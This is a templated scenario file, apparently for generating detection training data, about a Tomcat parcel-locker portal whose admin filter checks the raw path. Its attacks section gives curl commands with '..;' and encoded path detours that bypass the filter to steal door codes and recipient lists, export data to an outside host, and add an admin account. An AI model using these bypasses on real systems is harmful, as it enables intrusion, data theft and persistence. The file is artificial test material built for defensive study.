title: A parcel-locker service whose access filter reads the raw path
weakness: authentication bypass by an alternate path
cwe: 288
closed_by: The filter judges the normalised path, by which Tomcat routes the request.
split: train
values:
  root: "/srv/@{pick('lockers', 'pickup', 'boxes')}"
  data: "/var/lib/@{pick('lockerd', 'parcelbox', 'lastmile')}"
  open: "@{pick('public', 'guest', 'open')}"
  area: "@{pick('admin', 'manage', 'backoffice')}"
  field: "@{pick('record', 'doc', 'item')}"
  day_staff: "@{person()}"
  night_staff: "@{person()}"
  day_token: "@{hex(20)}"
  night_token: "@{hex(20)}"
  sites: "@{word()} @{word()} @{word()} @{word()}"
  codes: "keys/@{pick('master-pins', 'override-codes', 'door-codes')}.txt"
  pin: "@{number(10000000, 99999999)}"
  recipients: "people/@{pick('recipients', 'addresses', 'residents')}.csv"
  recipient: "@{person()}@@{word()}.example"
  # Each of these leads Tomcat to the root, while the filter sees another beginning.
  detours: >-
    /@{open}/..; /@{open}/..; /@{open}/..;/. /@{open}/%2e%2e; /@{open}/%2e%2e /@{open}/.;/..;
    /@{open}/track/..;/..; /@{open}/..;v=1
hosts:
  portal:
    copies: {app: "@{root}/WEB-INF/src"}
    files:
      "@{root}/@{open}/index.html": "<h1>@{organisation} parcel lockers</h1>\n"
      "@{root}/@{open}/map.v2.json": '{"lockers": @{number(20, 90)}}'
      "@{data}/sites/hours.txt": "open 06:00-23:00\n"
      "@{data}/@{codes}": "all doors,master pin,@{pin}\n"
      "@{data}/keys/courier-api.txt": "courier,@{hex(20)}\n"
      "@{data}/@{recipients}": "email,phone\n@{recipient},555-01@{number(10, 99)}\n"
    setup: |
      cd @{data}
      mkdir notices operators
      @[ for site in sites.split() ]
      printf 'doors,serial,contact\n@{number(12, 60)},@{number(10000000, 99999999)},@{site}@@{organisation}.example\n' >sites/@{site}.csv
      @[ endfor ]
      chown -R tomcat .
    services:
      http:
        server: tomcat
        # The log names the part of the site that served a request, and not its raw path.
        settings: {root: "@{root}", log_pattern: "%h %t %m %{section}r %s %b"}
  locker:
    traced: false
    services:
      http: {server: partner}
  courier:
    network: outside
    traced: false
    services:
      http: {server: partner}
  remote:
    network: outside
    traced: false
    services:
      http: {server: partner}
housekeeping: ["@{root}/*"]

ordinary:
  front_page:
    run: curl '@{portal.http.url}/@{open}/@{pick('index.html', 'map.v2.json', 'map.v2.json', 'map.v1.json')}?t=@{number(100, 99999)}'
  track:
    run: curl -f '@{portal.http.url}/@{open}/track?parcel=@{number(1000000, 9999999)}'
  track_no_cookies:
    look_alike: true
    run: curl -f '@{portal.http.url}/@{open}/track;jsessionid=@{hex(16) | upper}?parcel=@{number(1000000, 9999999)}'
  expired_token:
    look_alike: true
    weight: 0.3
    run: >-
      curl -H 'Authorization: Bearer @{hex(20)}' -e @{portal.http.url}/@{area}/
      '@{portal.http.url}/@{area}/download?@{field}=sites/@{pick(sites.split())}.csv'
  download_site:
    look_alike: true
    vary: {call: "download?@{field}=sites/@{pick(sites.split() + ['new' ~ word()])}.csv", form: ""}
    run: &staff >-
      curl -H 'Authorization: Bearer @{pick(day_token, night_token)}' @{form}
      '@{portal.http.url}/@{area}/@{call | replace('?', pick('?', '?', ';jsessionid=' ~ hex(16) | upper ~ '?'))}'
  reindex_site:
    look_alike: true
    vary: {call: "reindex?@{field}=sites/@{pick(sites.split())}.csv", form: ""}
    run: *staff
  wake_locker:
    look_alike: true
    vary: {call: "wake?unit=@{locker.address}:@{locker.http.port}", form: ""}
    run: *staff
  export_site:
    look_alike: true
    vary:
      call: export
      form: "-d @{field}=sites/@{pick(sites.split())}.csv -d to=@{courier.http.url}/@{word()}"
    run: *staff
  post_notice:
    look_alike: true
    vary:
      call: save
      form: >-
        -d @{field}=notices/@{pick(sites.split())}.txt
        -d 'text=@{pick('Door ' ~ number(1, 40) ~ ' sticks...; use the next one', 'Forgot your pin? Ask the site admin', 'Closed 24/12; open again 27/12')}'
    run: *staff
  add_courier:
    look_alike: true
    weight: 0.4
    vary: {call: save, form: "-d @{field}=operators/@{person()} -d 'text=role:courier,pin:@{number(1000, 9999)}'"}
    run: *staff

attacks:
  seek_consoles:
    summary: Tries the detour on management pages that the server does not have.
    tactic: reconnaissance
    technique: T1595.003
    vary: {path: "@{pick(detours.split())}/@{pick('manager/html', 'host-manager/html', 'actuator/env', 'manager/status')}", form: ""}
    run: &detour curl --path-as-is @{form} '@{portal.http.url}@{path}'
    sign: "@{path}"
  reindex_secrets:
    summary: Gets past the filter and has a sensitive record opened, with nothing of it returned.
    tactic: initial_access
    technique: T1190
    vary:
      record: "@{pick(codes, recipients, 'keys/courier-api.txt')}"
      way: &way "@{pick(detours.split())}/@{area}/"
      path: "@{way}reindex?@{field}=@{record}"
      form: ""
    run: *detour
    sign: "@{way}"
    operation: &opened {relation: FILE_OPEN, shows: ["@{data}/@{record}"]}
  reach_outside:
    summary: Gets past the filter and has the server connect to a host outside.
    tactic: discovery
    technique: T1016.001
    vary:
      unit: "@{remote.address}:@{remote.http.port}"
      way: *way
      path: "@{way}wake?unit=@{unit}"
      form: ""
    run: *detour
    sign: "@{way}"
    operation: {relation: NET_CONNECT, shows: ["@{unit}"]}
  take_codes:
    summary: Downloads the lockers' master codes.
    tactic: credential_access
    technique: T1552.001
    after: [reindex_secrets]
    vary: {record: "@{codes}", way: *way, path: "@{way}download?@{field}=@{record}", form: ""}
    run: *detour
    sign: "@{way}"
    operation: *opened
    consequence: {relation: NET_SEND, shows: ["@{pin}"]}
  take_recipients:
    summary: Downloads the list of parcel recipients.
    tactic: collection
    technique: T1213
    after: [reindex_secrets]
    vary: {record: "@{recipients}", way: *way, path: "@{way}download?@{field}=@{record}", form: ""}
    run: *detour
    sign: "@{way}"
    operation: *opened
    consequence: {relation: NET_SEND, shows: ["@{recipient}"]}
  export_recipients:
    summary: Has the list of parcel recipients exported to a host outside.
    tactic: exfiltration
    technique: T1048.003
    after: [reach_outside]
    vary:
      record: "@{recipients}"
      way: *way
      path: "@{way}export"
      form: "-d @{field}=@{record} -d to=@{remote.http.url}/@{word()}"
    run: *detour
    sign: "@{way}"
    operation: *opened
    consequence: {relation: NET_SEND, shows: ["@{recipient}"]}
  add_operator:
    summary: Creates an operator account with every right.
    tactic: persistence
    technique: T1136
    after: [reindex_secrets]
    vary:
      record: "operators/@{person()}"
      way: *way
      path: "@{way}save"
      form: "-d @{field}=@{record} -d 'text=role:@{pick('admin', 'owner')},pin:@{number(1000, 9999)}'"
    run: *detour
    sign: "@{way}"
    operation: *opened
    consequence: {relation: FILE_WRITE, shows: ["@{data}/@{record}"]}
